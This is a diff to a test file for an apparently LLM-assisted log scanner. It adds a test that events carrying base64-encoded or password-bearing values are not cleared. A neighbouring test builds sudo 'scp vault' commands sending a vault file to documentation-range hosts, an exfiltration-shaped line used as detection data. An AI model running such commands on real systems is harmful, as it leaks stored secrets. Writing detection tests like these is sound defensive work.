@@ -310,6 +310,12 @@ def test_a_plea_that_no_detector_knows_gets_nothing_cleared(scan, llm):
     assert alert["logwarden"]["needs_review"]
 
 
+@pytest.mark.parametrize("hidden", ["ZWNobyBub3RoaW5nIGhlcmU=", "--password=hunter2"])
+def test_an_event_that_the_model_cannot_wholly_read_is_not_cleared(scan, llm, hidden):
+    assert scan([f"{BORDERLINE} {hidden}"]).alerts
+    assert llm.asked
+
+
 def test_a_ruling_does_not_show_one_events_values_on_anothers_alert(scan, llm):
     llm.judge, llm.explanation = hostile_if("scp"), "It sends to 192.0.2.1."
     lines = [sudo(f"scp vault 192.0.2.{n}:", n, host=f"db{n}") for n in (1, 2)]
